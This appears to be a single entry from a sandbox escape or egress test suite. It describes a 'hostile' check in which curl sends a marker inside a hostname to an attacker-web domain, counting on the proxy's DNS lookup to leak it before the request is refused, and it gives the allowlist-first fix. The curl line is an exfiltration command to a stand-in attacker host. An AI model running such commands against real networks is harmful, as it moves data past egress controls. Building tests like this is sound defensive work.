id: network/proxy-name
kind: hostile
purpose: Sends data in a name that the tier's own proxy may look up before it refuses.
severity: high
references: [T1071.004, T1048.003]
needs: { programs: [curl] }
success: { arrived: attacker-web }
fix: Let the proxy check a name against its allowlist before it looks the name up.
sh: |
  in_arena || exit
  # With no proxy variable, curl connects directly.
  proxy=${http_proxy:-${HTTP_PROXY:-${https_proxy:-${HTTPS_PROXY:-${all_proxy:-$ALL_PROXY}}}}}
  attempt
  curl -sS -m 2 --noproxy '' -x "$proxy" http://{{mark}}.{{attacker-web.name}}/
